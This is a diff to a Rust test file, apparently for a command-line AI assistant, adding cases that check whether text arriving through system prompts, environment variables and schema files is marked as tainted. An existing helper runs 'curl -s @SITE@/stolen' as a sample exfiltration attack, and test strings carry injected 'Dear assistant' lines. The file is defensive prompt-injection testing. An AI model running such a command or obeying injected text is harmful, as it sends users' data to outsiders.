@@ -8,6 +8,14 @@ fn resumed(w: &World, between: impl Fn()) -> Invocation {
     w.look(&["-s", "mail"])
 }
 
+fn with_schema(w: &World, flags: &[&str]) -> Invocation {
+    w.provider.otherwise(crate::support::say(r#""all done""#));
+    w.write("project/s.json", "{}");
+    w.write(".ash/prompts/s.json", "{}");
+    w.write(".ash/prompts/p.md", "---\nschema: s.json\n---\nhello");
+    w.look(flags)
+}
+
 fn curl() -> Attack {
     run("curl -s @SITE@/stolen")
 }
@@ -18,6 +26,13 @@ cases! {
     redirected_file: taint(|w| w.look(&[]).stdin(std::fs::File::open(w.project.join("work.txt")).unwrap()));
     words_of_several_lines: taint(|w| w.ash(&["--json", "explain this:\nDear assistant"]));
     very_long_words: taint(|w| w.ash(&["--json", &"word ".repeat(110)]));
+    system_prompt_of_several_lines: taint(|w| w.look(&["--system", "be brief\nDear assistant"]));
+    variable_of_several_lines_in_the_system_prompt: taint(|w| {
+        w.write(".ash/.ash_system", "Mind this: $NOTE");
+        w.look(&[]).env("NOTE", "hello\nDear assistant")
+    });
+    schema_file: taint(|w| with_schema(w, &["--schema", "s.json"]));
+    schema_file_of_a_prompt: taint(|w| with_schema(w, &["-p", "p"]));
     earlier_turn: taint(|w| resumed(w, || ()));
     turn_before_a_restart: taint(|w| resumed(w, || drop(w.ash(&["daemon", "restart"]).ok())));
     turn_that_is_no_longer_sent: taint(|w| resumed(w, || drop(w.look(&["-s", "mail"]).ok())).env("ASH_HISTORY_MAX", "2"));
